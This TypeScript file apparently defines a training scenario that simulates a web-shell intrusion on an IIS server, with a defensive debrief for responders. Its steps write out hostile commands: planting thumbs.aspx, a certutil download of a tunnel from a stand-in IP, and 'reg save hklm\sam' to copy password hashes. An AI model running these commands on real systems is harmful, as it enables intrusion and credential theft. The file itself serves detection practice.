import { connects, system32, writes } from '../../telemetry/sample/programs';
import type { Scenario } from './scenario';

const WEB_SERVER = system32('inetsrv\\w3wp');
const SHELL = 'c:\\inetpub\\wwwroot\\uploads\\thumbs.aspx';
const through = { on: 0, path: 'c:\\windows\\temp\\relay.exe' };
const home = connects('198.51.100.90', 80);

export const webShell: Scenario = {
  id: 'web-shell',
  title: 'A web shell on a workload',
  summary: 'An upload form takes more than pictures.',
  cast: [['server']],
  steps: [
    {
      title: 'The web server is made to write a page',
      technique: 'T1505.003',
      on: 0,
      parent: WEB_SERVER,
      run: {
        path: system32('cmd'),
        args: `/c copy c:\\windows\\temp\\upload-81.tmp ${SHELL}`,
        asSystem: true,
        leavesFiles: true,
        activity: [writes(SHELL)],
      },
    },
    {
      title: 'The page runs commands',
      technique: 'T1033',
      on: 0,
      parent: WEB_SERVER,
      run: {
        path: system32('cmd'),
        args: '/c whoami /priv & ipconfig /all',
        asSystem: true,
        children: [
          { path: system32('whoami'), args: '/priv', asSystem: true },
          { path: system32('ipconfig'), args: '/all', asSystem: true },
        ],
      },
    },
    {
      title: 'A tunnel is fetched and started',
      technique: 'T1105',
      on: 0,
      parent: WEB_SERVER,
      run: {
        path: system32('cmd'),
        asSystem: true,
        children: [
          {
            path: system32('certutil'),
            args: `-urlcache -f http://198.51.100.90/r.txt ${through.path}`,
            asSystem: true,
            activity: [home, writes(through.path)],
          },
          { path: through.path, asSystem: true, keepsRunning: true, activity: [home] },
        ],
      },
    },
    {
      title: 'The local password hashes are copied',
      technique: 'T1003.002',
      on: 0,
      through,
      run: {
        path: system32('reg'),
        args: 'save hklm\\sam c:\\inetpub\\wwwroot\\uploads\\s.jpg',
        asSystem: true,
        leavesFiles: true,
        activity: [writes('c:\\inetpub\\wwwroot\\uploads\\s.jpg')],
      },
    },
  ],
  debrief: [
    'A web server has no reason to start a shell. The parent, w3wp.exe, says more than any command under it.',
    'Killing relay.exe closes the tunnel, but the way in is thumbs.aspx in the uploads folder.',
    'Quarantine stops the attack and the site alike. Decide beforehand who may make that call.',
  ],
};
